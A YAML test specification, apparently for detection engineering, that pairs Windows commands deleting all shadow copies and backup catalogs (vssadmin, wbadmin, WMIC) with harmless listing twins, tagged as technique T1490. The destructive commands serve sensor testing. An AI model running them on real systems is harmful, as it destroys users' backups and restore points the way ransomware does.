# Every restore point is removed. In the twin they are only listed.
platform: windows
stage: attack
purpose:
  - Check the restore points
  - See which backups the machine has
sources: [sysmon]
procedures:
  - tool: <system32>\vssadmin.exe
    malicious: {args: delete shadows /all /quiet}
    benign: {args: list shadows}
  - tool: <system32>\wbadmin.exe
    malicious: {args: delete catalog -quiet}
    benign: {args: get versions}
  - tool: <system32>\wbem\WMIC.exe
    malicious: {args: shadowcopy delete /nointeractive}
    benign: {args: shadowcopy list brief}
steps:
  - run: {image: <tool>, args: <args>, state: exited}
iocs: []
techniques: [T1490]
